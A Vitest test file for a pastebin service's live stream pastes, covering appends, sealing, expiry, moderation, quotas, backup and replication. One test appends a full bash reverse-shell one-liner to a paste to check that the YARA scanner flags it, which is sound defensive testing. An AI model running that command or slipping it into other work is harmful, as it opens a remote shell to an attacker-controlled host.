import fs from 'node:fs';
import path from 'node:path';
import { Readable } from 'node:stream';
import { buffer } from 'node:stream/consumers';
import fc from 'fast-check';
import { expect, onTestFinished, test, vi } from 'vitest';
import { readArchive } from '@/lib/backup/archive-reader';
import { backUp } from '@/lib/backup/back-up';
import { restore } from '@/lib/backup/restore';
import { FileStore } from '@/lib/infra/blobs/file-store';
import { sha256Hex } from '@/lib/infra/crypto/digest';
import { streamBody } from '@/lib/pastes/body/read';
import { streamOf } from '@/lib/pastes/body/stream';
import { collectOrphans } from '@/lib/pastes/collect-orphans';
import { follow } from '@/lib/pastes/live/follow';
import { sweep } from '@/lib/pastes/sweep';
import { DAY, MINUTE, SECOND } from '@/lib/shared/units/duration';
import { answer } from '../support/accounts';
import { callsOn } from '../support/calls';
import { expectProblem } from '../support/client';
import { bodyFiles, remove } from '../support/data-dir';
import { ADMIN_TOKEN } from '../support/server';
import { inProcessApp } from '../support/services';

const app = inProcessApp({ ADMIN_TOKEN });
const calls = callsOn(app);

const tryStarting = (query = '', more) => calls.send('POST', `/api/v1/streams?${query}`, more);
const start = (...given) => answer(tryStarting(...given), 201);
const post = ({ id, deleteToken }, rest, body) =>
  calls.send('POST', `/api/v1/streams/${id}${rest}`, {
    body,
    headers: { 'X-Delete-Token': deleteToken },
  });
const append = (stream, offset, body = '') => post(stream, `?offset=${offset}`, body);
const end = (stream) => answer(post(stream, '/end'));
const isLive = async (stream) => (await app.row(stream)).sealAt !== null;
const storedFiles = () => bodyFiles(app.dataDir).length;

async function holding(text, ...given) {
  const stream = await start(...given);
  await answer(append(stream, 0, text));
  return stream;
}

function reader(paste, offset) {
  const following = follow(app.services, paste, offset, { cut() {}, willHold() {} });
  onTestFinished(following.leave);
  return following.bytes;
}

test('however it is cut up and repeated, every reader gets every byte once', async () => {
  const size = fc.oneof(
    { weight: 12, arbitrary: fc.nat(300) },
    { weight: 1, arbitrary: fc.nat(90_000) },
  );
  const steps = fc.array(fc.record({ size, back: fc.nat(50) }), { minLength: 30, maxLength: 45 });
  const text = Buffer.from(Array.from({ length: 60_000 }, (_, n) => `é ${n}`).join('\n'));
  const run = async (appends) => {
    const stream = await start();
    const fromStart = buffer(reader(await app.row(stream), 0));
    // It asks for nothing until the chunks are gone.
    const stalled = reader(await app.row(stream), 0);
    let [at, halfway] = [0, null];
    for (const [n, { size: added, back }] of appends.entries()) {
      const [from, to] = [Math.max(0, at - back), Math.min(text.length, at + added)];
      const both = [0, 1].map(() => answer(append(stream, from, text.subarray(from, to))));
      expect(await Promise.all(both)).toEqual([{ size: to }, { size: to }]);
      at = to;
      if (n === 10) halfway = await app.row(stream);
    }
    expect(streamOf(await app.row(stream)).chunks.length).toBeLessThanOrEqual(at / 65_536 + 16);
    const whole = text.subarray(0, at);
    expect((await end(stream)).sha256).toBe(sha256Hex(whole));
    await calls.runJobs();
    expect((await fromStart).equals(whole)).toBe(true);
    expect((await buffer(stalled)).equals(whole)).toBe(true);
    const earlier = await buffer(await streamBody(app.services, halfway));
    expect(earlier.equals(whole.subarray(0, halfway.size))).toBe(true);
  };
  await fc.assert(fc.asyncProperty(steps, run), { seed: 18, numRuns: 2 });
  expect(storedFiles()).toBe(2);
});

test('is sealed by ten minutes with no call, and by 24 hours', async () => {
  const [idle, busy] = [await holding('idle'), await holding('busy')];
  for (let age = 0; age + 9 * MINUTE < DAY; age += 9 * MINUTE) {
    app.pass(9 * MINUTE);
    await answer(append(busy, 4));
    if (age > 9 * MINUTE) continue;
    await calls.runJobs();
    expect([await isLive(idle), await isLive(busy)]).toEqual([age === 0, true]);
  }
  app.pass(9 * MINUTE);
  // No job has run.
  expect((await append(busy, 4, '!')).json).toMatchObject({ status: 409, sealed: true, size: 4 });
  expect([await app.read(idle), await app.read(busy)]).toEqual(['idle', 'busy']);
  await calls.runJobs();
  expect([storedFiles(), await app.prisma.outboxEvent.count()]).toEqual([2, 0]);
});

test('an append whose commit is in doubt is safe to repeat, and leaves nothing behind', async () => {
  const stream = await holding('one ');
  const { growPastes } = app.db;
  vi.spyOn(app.db, 'growPastes')
    .mockRejectedValueOnce(new Error('Before the commit'))
    .mockImplementationOnce((...given) =>
      growPastes(...given).then(() => Promise.reject(new Error('After'))),
    );
  expectProblem(await append(stream, 4, 'two'), 503, 'unavailable');
  expectProblem(await append(stream, 4, 'two'), 503, 'unavailable');
  app.restart();
  expect(await answer(append(stream, 4, 'two three'))).toEqual({ size: 13 });
  await end(stream);
  await calls.runJobs();
  expect([await app.read(stream), storedFiles()]).toEqual(['one two three', 1]);
});

test('a damaged chunk is never sent or sealed', async () => {
  const stream = await holding('sound');
  fs.writeFileSync(bodyFiles(app.dataDir)[0], 'wrong');
  app.restart();
  await expect(buffer(reader(await app.row(stream), 0))).rejects.toThrow(/checksum/);
  expectProblem(await post(stream, '/end'), 503, 'unavailable');
});

test('expiry and deletion erase its chunks, and the orphan collector does not', async () => {
  calls.configure({ ERASE_GRACE: '0' });
  const [expiring, deleted] = [await holding('a', 'expires=1m'), await holding('b')];
  app.pass(2 * DAY);
  expect(await collectOrphans(app.services)).toMatchObject({ bodies: 2, orphans: 0 });
  expectProblem(await append(expiring, 1, 'b'), 410, 'gone');
  const headers = { 'X-Delete-Token': deleted.deleteToken };
  await answer(calls.api('DELETE', `pastes/${deleted.id}`, undefined, { headers }), 204);
  // One paste whose chunks cannot be listed holds up no other.
  vi.spyOn(app.services.blobs, 'keysStartingWith').mockRejectedValueOnce(new Error('No listing'));
  await sweep(app.services, { unpaced: true });
  const rows = [await app.row(expiring), await app.row(deleted)];
  expect(rows.filter(({ erasedAt }) => erasedAt)).toHaveLength(1);
  app.pass(DAY);
  await sweep(app.services, { unpaced: true });
  await calls.runJobs();
  expect([storedFiles(), await app.prisma.outboxEvent.count()]).toEqual([0, 0]);
  expect(await app.row(deleted)).toMatchObject({ stream: null, sealAt: null });
});

test('is scanned while it grows, and a takedown can be looked at and undone', async () => {
  const stream = await holding('harmless\n');
  app.pass(30 * SECOND);
  await calls.runJobs();
  await answer(calls.report(stream), 202);
  await answer(append(stream, 9, 'bash -i >& /dev/tcp/203.0.113.9/4444 0>&1\n'));
  app.pass(30 * SECOND);
  await calls.runJobs();
  const [{ reports }] = await calls.queue();
  expect(reports.map(({ source }) => source)).toContain('yara');

  await calls.takeDown(stream);
  expect((await answer(calls.rule(stream, 'preview'))).text).toMatch(/^harmless\nbash/);
  // Its maker's next pastes would be held.
  expectProblem(await tryStarting(), 403, 'forbidden');
  app.pass(10 * MINUTE);
  await calls.runJobs();
  await answer(calls.rule(stream, 'restore'), 204);
  expect(await app.read(stream)).toMatch(/^harmless\nbash/);
});

test('is taken down if it is sealed with a blocked hash', async () => {
  await answer(calls.admin('POST', 'blocklist', { sha256: sha256Hex('bad'), reason: 'Bad' }), 201);
  const stream = await holding('bad');
  await end(stream);
  await calls.runJobs();
  expect(await calls.statusOf(stream)).toBe(410);
});

test('counts toward its owner’s quota, and is in their list and export', async () => {
  calls.configure({ ACCOUNT_QUOTA: '1000' });
  const account = await calls.newAccount();
  await answer(calls.api('PUT', 'account/defaults', { visibility: 'public' }, account), 204);
  const stream = await holding('x'.repeat(600), '', account);
  const { items } = await answer(calls.api('GET', 'pastes?preview=true', undefined, account));
  expect(items).toMatchObject([
    { live: true, visibility: 'unlisted', firstLines: [expect.stringMatching(/^x/)] },
  ]);
  const exported = await calls.api('GET', 'account/export', undefined, account);
  expect(exported.text).toContain(`pastes/${stream.id}`);
  expect(exported.text).not.toContain('LEFT-OUT');

  expectProblem(await calls.post('y'.repeat(500), '', account), 413, 'quota_exceeded');
  expectProblem(await append(stream, 600, 'y'.repeat(500)), 413, 'quota_exceeded');
  expect(await app.read(stream)).toBe('x'.repeat(600));
});

test('has a rate limit of its own, which leaves reads alone', async () => {
  calls.configure({ RATE_LIMITS: 'on', RATE_LIMIT_APPENDS: '3/h', RATE_LIMIT_READS: '2/h' });
  const stream = await holding('a');
  for (const offset of [1, 2]) await answer(append(stream, offset, 'a'));
  expectProblem(await append(stream, 3, 'a'), 429, 'rate_limited');
  await end(stream);
});

test('its encoding and language are detected when it is sealed, unless they were named', async () => {
  const polish = Buffer.from('Za\xbf\xf3\xb3\xe6 g\xea\x9cl\xb9 ja\x9f\xf1\n', 'latin1');
  const named = await holding(polish, 'charset=utf-8&syntax=go');
  expect(await end(named)).toMatchObject({ charset: 'utf-8', syntax: 'go' });
  expect((await end(await holding(polish))).charset).not.toBe('utf-8');
  expect((await end(await holding('#!/bin/bash\necho hi\n'))).syntax).toBe('shellscript');
  const wide = await holding(Buffer.from('\ufeffwide', 'utf16le'));
  expect((await app.row(wide)).charset).toBe('utf-16le');
  const empty = await start();
  expect([(await end(empty)).size, await app.read(empty)]).toEqual([0, '']);
});

test('a backup has it as it stood, sealed', async () => {
  const stream = await holding('so far');
  const archive = await buffer(backUp(app.services));
  expect(await isLive(stream)).toBe(true);
  await app.pglite.exec('TRUNCATE pastes, outbox');
  for (const file of bodyFiles(app.dataDir)) fs.rmSync(file);
  app.restart();
  await restore(
    app.services,
    Readable.from([archive]),
    await readArchive(Readable.from([archive])),
  );
  await calls.runJobs();
  expect(await app.read(stream)).toBe('so far');
  expect((await app.row(stream)).sha256).toBe(sha256Hex('so far'));
});

test('the second region can read it, and keeps only its sealed body', async () => {
  const folder = path.join(app.dataDir, 'replica');
  onTestFinished(() => remove(folder));
  const replicaBlobs = new FileStore(folder, 0, app.services.log);
  const copies = async () => (await Readable.from(replicaBlobs.list()).toArray()).length;
  app.restart({ replicaBlobs });
  const stream = await holding('copied');
  await expect.poll(copies).toBe(1);
  app.restart({ blobs: replicaBlobs });
  const { value } = await reader(await app.row(stream), 0).next();
  expect(String(Buffer.from(value))).toBe('copied');

  app.restart({ replicaBlobs });
  await end(stream);
  await calls.runJobs();
  expect([await copies(), storedFiles()]).toEqual([1, 1]);
  app.restart({ blobs: replicaBlobs });
  expect(await app.read(stream)).toBe('copied');
});
